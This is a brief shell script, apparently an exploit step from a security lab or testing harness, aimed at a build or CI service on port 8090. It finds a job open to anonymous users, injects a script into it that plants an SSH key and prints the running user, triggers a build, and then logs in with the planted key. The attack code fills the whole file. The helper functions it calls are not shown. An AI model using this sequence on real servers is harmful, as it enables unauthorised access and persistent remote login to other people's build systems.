# shellcheck shell=sh
reach 8090
job=$(fetch /api/jobs | grep -o '"name":"[a-z-]*","anonymous":true' | cut -d '"' -f 4)
fetch "/jobs/$job/script" --data-urlencode "script=$(key_planter); echo user=\$(id -un)"
enter_with_key "$(fetch "/jobs/$job/build" -L -d '' | setting user)" own_key
